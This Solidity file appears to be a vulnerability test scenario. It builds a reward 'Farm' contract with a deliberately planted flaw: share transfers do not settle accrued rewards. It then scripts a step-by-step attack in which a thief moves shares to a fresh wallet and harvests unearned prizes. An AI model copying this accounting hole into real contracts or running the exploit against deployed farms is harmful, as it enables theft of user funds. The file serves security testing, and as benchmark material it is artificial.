// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {ERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Math} from "@openzeppelin/contracts/utils/math/Math.sol";
import {Call, Coin, Dice, Story, Wallet} from "./Story.sol";

// The flaw: a transfer of shares does not settle rewards, so a new holder is owed all since the start.
contract Farm is ERC20("Farm share", "FARM") {
    IERC20 public immutable token;
    IERC20 public immutable prize;
    uint256 public prizePerShare;
    mapping(address => uint256) public settledAt;
    mapping(address => uint256) public owed;

    constructor(IERC20 token_, IERC20 prize_) {
        (token, prize) = (token_, prize_);
    }

    function settle(address who) private {
        owed[who] += balanceOf(who) * (prizePerShare - settledAt[who]) / 1e18;
        settledAt[who] = prizePerShare;
    }

    function enter(address who, uint256 amount) external {
        settle(who);
        token.transferFrom(msg.sender, address(this), amount);
        _mint(who, amount);
    }

    function leave(uint256 amount) external {
        settle(msg.sender);
        _burn(msg.sender, amount);
        token.transfer(msg.sender, amount);
    }

    function harvest(address to) external {
        settle(msg.sender);
        uint256 amount = Math.min(owed[msg.sender], prize.balanceOf(address(this)));
        owed[msg.sender] = 0;
        prize.transfer(to, amount);
    }

    function fund(uint256 amount) external {
        Coin(address(prize)).mint(address(this), amount);
        prizePerShare += amount * 1e18 / totalSupply();
    }
}

contract RewardAccounting is Story {
    Coin private prize = new Coin("PRIZE");
    Farm private farm = new Farm(usd, prize);
    address private robber = address(new Wallet());

    constructor() {
        target = address(farm);
        usd.mint(THIEF, 1e28);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        (uint256 kind, uint256 shares) = (dice.roll(20), dice.part(farm.balanceOf(who)));
        if (shares == 0 || kind < 9) return onBehalf(who, amount);
        if (kind < 14) return on(abi.encodeCall(farm.harvest, (who)));
        if (kind < 19) return on(abi.encodeCall(farm.leave, (shares)));
        return on(abi.encodeCall(farm.transfer, (somebody(dice), shares)));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(farm.enter, (who, amount)));
    }

    function chore(Dice memory dice, bool) public view override returns (Call memory) {
        return on(abi.encodeCall(farm.fund, (1e21 + dice.roll(1e21))));
    }

    /// Each step is a transaction of its own, with the thief's own money.
    function attack(uint256 step) public view override returns (Call memory call) {
        if (step == 0) return approval(usd, target, type(uint256).max);
        if (step == 1) return onBehalf(THIEF, farm.totalSupply() / 2);
        if (step == 2) return on(abi.encodeCall(farm.transfer, (robber, farm.balanceOf(THIEF))));
        if (step == 3) {
            Call memory back = on(abi.encodeCall(farm.transfer, (THIEF, farm.balanceOf(robber))));
            return script(robber, on(abi.encodeCall(farm.harvest, (THIEF))), back, approval(usd, target, 0));
        }
    }

    function loot() public view override returns (uint256) {
        return prize.balanceOf(THIEF);
    }
}
